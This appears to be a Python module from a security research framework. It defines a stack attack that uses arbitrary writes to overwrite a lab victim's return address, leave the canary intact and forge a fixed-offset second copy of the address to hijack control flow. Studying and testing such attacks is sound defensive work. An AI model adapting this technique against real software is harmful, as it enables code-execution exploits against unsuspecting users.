"""Arbitrary writes without a leak: they change the return address and leave a canary whole.

A second copy of the return address is forged too, if it is in the same place in every run.
"""

from rewritelab.attacks import second_copy, stack_steps
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import survey
from rewritelab.attacks.victims.notepad import NOTEPAD, Notepad


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    trails = second_copy.find_trails(attacker, layout)
    copies = second_copy.fixed_slots(attacker, layout, trails)

    target = Notepad(attacker.connect())
    target.edit()
    second_copy.forge(attacker, target, layout, copies)
    stack_steps.let_return(attacker, target)


ATTACK = Attack(
    "return-overwrite",
    "stack",
    "writes over the return address, and any copy of it at a fixed offset",
    NOTEPAD,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
